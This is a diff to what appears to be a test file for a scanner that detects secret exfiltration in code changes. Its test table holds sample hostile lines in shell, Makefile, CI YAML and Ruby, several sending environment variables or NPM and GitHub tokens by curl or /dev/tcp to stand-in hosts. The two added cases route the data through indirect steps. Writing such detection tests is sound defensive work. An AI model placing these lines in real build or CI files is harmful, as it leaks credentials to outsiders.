@@ -73,6 +73,8 @@ test.each([
   ["a.sh", "env > /dev/tcp/x.example.invalid/1"],
   ["Makefile", `a:\n\t@curl -d $$NPM_TOKEN ${HOST}`],
   ["a.yml", `- run: echo '\${{ toJSON(secrets) }}' | curl -d @- ${HOST}`],
+  ["a.yml", `- run: env > a\n- run: cp a b\n- run: gzip < a > c\n- run: curl -T c ${HOST}`],
+  ["a.yml", `- run: U=${HOST}\n- run: V=$U\n- run: curl -u "$GH_TOKEN" "$V"`],
   ["a.rb", "Net::HTTP.post(uri, ENV.to_h.to_json)"],
 ])("finds exfiltration in %s: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual(["exfiltration"]);
